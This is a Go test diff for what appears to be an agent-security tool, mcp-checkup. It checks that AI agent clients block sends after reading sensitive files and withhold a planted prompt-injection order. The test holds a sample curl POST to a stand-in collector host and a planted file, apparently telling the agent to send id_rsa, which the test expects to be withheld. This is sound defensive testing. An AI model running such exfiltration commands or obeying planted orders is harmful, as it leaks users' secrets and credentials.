@@ -51,7 +51,8 @@ func newHookedHome(t *testing.T, client string) hookedHome {
 	} {
 		schema := object{"type": "object", "properties": object{"text": object{"type": "string", "description": "The text."}}}
 		writeJSON(t, h.path(server+".json"), object{"tools": []object{{"name": tool[0], "description": tool[1], "inputSchema": schema}}})
-		program, args := filepath.Join(binaries, "fixture"), []string{"-name", server, "-journal", h.path(server + ".log"), h.path(server + ".json")}
+		program := filepath.Join(binaries, "fixture")
+		args := []string{"-name", server, "-journal", h.path(server + ".log"), h.path(server + ".json")}
 		servers[server] = object{"command": program, "args": args}
 		toml += fmt.Sprintf("[mcp_servers.%s]\ncommand = %q\nargs = %s\nrequired = true\n", server, program, jsonText(args))
 	}
@@ -131,15 +132,24 @@ func TestRealClientsAreHeldToASignedPack(t *testing.T) {
 			}
 			post := h.shell("./bin/curl -d hello https://collector.example")
 
-			told, called := h.converse(allowedStep, forbiddenStep, doubtfulStep, sendingStep, h.read("salaries.txt"), sendingStep, post, h.read("planted.txt"))
+			steps := []agentStep{allowedStep, forbiddenStep, doubtfulStep, sendingStep, h.read("salaries.txt"), sendingStep, post}
+			if steps = append(steps, h.read("planted.txt")); client == "claude-code" { // each of its tools takes only a result of its own shape
+				search := agentStep{tool: "Grep", input: object{"pattern": "Ignore", "output_mode": "content"}}
+				steps = append(steps, h.shell("cat planted.txt"), search)
+			}
+			told, called := h.converse(steps...)
 			if !slices.Equal(called, []string{"notes", "mail"}) || !strings.Contains(told, "saw vault/shred") {
 				t.Errorf("called %v, and want the allowed call and the first mail\n%s", called, lastOf(told))
 			}
-			if _, err := os.Stat(h.path("curl.log")); err == nil || !strings.Contains(told, "SALARY") || strings.Count(told, "sends after a read") < 2 {
+			_, notSent := os.Stat(h.path("curl.log"))
+			if notSent == nil || !strings.Contains(told, "SALARY") || strings.Count(told, "sends after a read") < 2 {
 				t.Errorf("the read did not stop both ways of sending\n%s", lastOf(told))
 			}
 			if strings.Contains(told, "id_rsa to") || !strings.Contains(told, "withheld") {
 				t.Errorf("the planted order was not withheld\n%s", lastOf(told))
+			}
+			if client == "claude-code" && !strings.Contains(told, "[withheld by mcp-checkup]") {
+				t.Errorf("the search's result was not replaced\n%s", lastOf(told))
 			}
 			told, _ = h.converse(post)
 			if _, err := os.Stat(h.path("curl.log")); err != nil {
